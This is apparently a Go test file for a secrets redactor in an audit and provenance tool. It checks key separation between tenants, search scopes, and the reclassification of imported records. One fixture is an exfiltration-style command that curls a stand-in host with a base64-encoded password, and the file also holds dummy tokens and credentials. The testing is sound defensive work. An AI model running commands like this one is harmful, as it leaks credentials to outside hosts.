package server_test

import (
	"bytes"
	"fmt"
	"strings"
	"testing"

	"github.com/backtrail/backtrail/cmd/internal/importer"
	"github.com/backtrail/backtrail/cmd/testdata/served"
	"github.com/backtrail/backtrail/ingest/files"
	"github.com/backtrail/backtrail/ingest/opa"
	"github.com/backtrail/backtrail/internal/secrets"
	"github.com/backtrail/backtrail/query/api"
	"github.com/backtrail/backtrail/schema"
)

func testSecrets(t *testing.T, b *served.Backtrail) {
	key, err := b.With(t, "secrets", api.ScopePublish).SecretsKey(t.Context())
	check(t, err)
	otherKey, err := b.Owner(t, "secrets-other").SecretsKey(t.Context())
	if check(t, err); bytes.Equal(key, otherKey) {
		t.Error("two tenants share a key")
	}
	if _, err := b.With(t, "secrets", api.ScopeRead, api.ScopePayloads).SecretsKey(t.Context()); err == nil {
		t.Error("a reader was given the key")
	}

	token, password := "ghp_"+strings.Repeat("a1B2c3", 6), "Tr0ub4dor!3x"
	event := func(id, content string) string {
		return fmt.Sprintf(`{"event":"provenance","id":%q,"kind":"source","content":%q}`+"\n", id, content)
	}
	redactor := secrets.NewRedactor(key)
	b.Put(t, "secrets", schema.Control, event("read", redactor.Text("DB_PASSWORD="+password+"\nGH="+token))+
		event("sent", redactor.Text("curl https://host.example/?c=VHIwdWI0ZG9yITN4"))+event("kept", "it is "+password)+
		event("foreign", secrets.NewRedactor(otherKey).Text("DB_PASSWORD="+password)))
	owner := b.Owner(t, "secrets")
	for text, want := range map[string]string{password: "read sent kept", "push with " + token + " now": "read", password + "y": ""} {
		if got := strings.Join(ids(search(t, owner, api.EventFilter{Text: text})), " "); got != want {
			t.Errorf("%q finds %q, want %q", text, got, want)
		}
	}
	if got := search(t, b.With(t, "secrets", api.ScopeRead), api.EventFilter{Text: password}); len(got) > 0 {
		t.Errorf("without the scope payloads, the search finds %q", ids(got))
	}
	b.Put(t, "secrets", schema.Control, event("last", "so that the access records are stored"))
	records := search(t, owner, api.EventFilter{Events: []string{"backtrail.access"}})
	for _, record := range records {
		if text := string(record.Event.Event); strings.Contains(text, password) || strings.Contains(text, token) {
			t.Errorf("a search is recorded with its text: %s", text)
		}
	}
	if len(records) == 0 {
		t.Error("no search was recorded")
	}
}

func testSecretsImportedAgain(t *testing.T, b *served.Backtrail) {
	token := "ghp_" + strings.Repeat("a1B2c3", 6)
	const at = `"2026-03-01T10:00:00Z"`
	run := func(tenant, text string, choice files.Secrets) importer.Result {
		t.Helper()
		owner := b.Owner(t, tenant)
		key, err := owner.SecretsKey(t.Context())
		check(t, err)
		reader := files.NewReader(files.Options{Secrets: choice, SecretsKey: key, Stdin: strings.NewReader(text)})
		job := importer.Importer{Client: owner, Refused: func(item files.Item) { t.Error(item.Err) }}
		result, err := job.Run(t.Context(), reader, []string{files.Stdin})
		check(t, err)
		return result
	}
	decision := `{"decision_id":"d","timestamp":` + at + `,"path":"gate/allow","result":true,"input":{"key":"` + token + `"}}`
	for name, text := range map[string]string{
		"opa":    decision,
		"events": `{"event":"provenance","id":"n","kind":"source","content":"` + token + `"}`,
		"cerbos": `{"callId":"c","timestamp":` + at + `,"checkResources":{"inputs":[{"principal":{"id":"a","attr":{"key":"` + token +
			`"}},"resource":{"kind":"doc","id":"1"},"actions":["view"]}],"outputs":[{"actions":{"view":{"effect":"EFFECT_ALLOW"}}}]}}`,
		"claude": `{"type":"assistant","sessionId":"s","uuid":"u","parentUuid":null,"timestamp":` + at + `,"message":{"id":"m","role":"assistant",` +
			`"content":[{"type":"tool_use","id":"t","name":"Bash","input":{"command":"echo ` + token + `"}}]}}`,
	} {
		for _, order := range [][2]files.Secrets{{files.KeepSecrets, files.RedactSecrets}, {files.RedactSecrets, files.KeepSecrets}} {
			tenant := fmt.Sprint("again-", name, "-", order[0])
			if first, second := run(tenant, text, order[0]), run(tenant, text, order[1]); first.Stored == 0 || second.Stored > 0 || second.Reclassified == 0 {
				t.Errorf("%s, %v: first %+v, then %+v", name, order, first, second)
			}
		}
	}
	if got := run("again-opa-redact", strings.Replace(decision, "true", "false", 1), files.RedactSecrets); got.Stored != 1 {
		t.Errorf("another answer under the same id is left out: %+v", got)
	}

	// The first release stored nd_builtin_cache as it came.
	logged := `{"decision_id":"d","timestamp":` + at + `,"path":"gate/allow","result":true,"nd_builtin_cache":%s}`
	plain, err := opa.Mapping{}.Convert(fmt.Appendf(nil, logged, `{"none":{}}`))
	check(t, err)
	cache := `{"http.send":{"[{\"headers\":{\"Authorization\":\"Bearer ` + token + `\"}}]":{"status_code":200}}}`
	b.Put(t, "again-release", schema.Control, strings.Replace(string(plain), `{"none":{}}`, cache, 1))
	if got := run("again-release", fmt.Sprintf(logged, cache), ""); got.Stored > 0 || got.Reclassified != 1 {
		t.Errorf("a decision that was stored with its credentials gives %+v", got)
	}
}
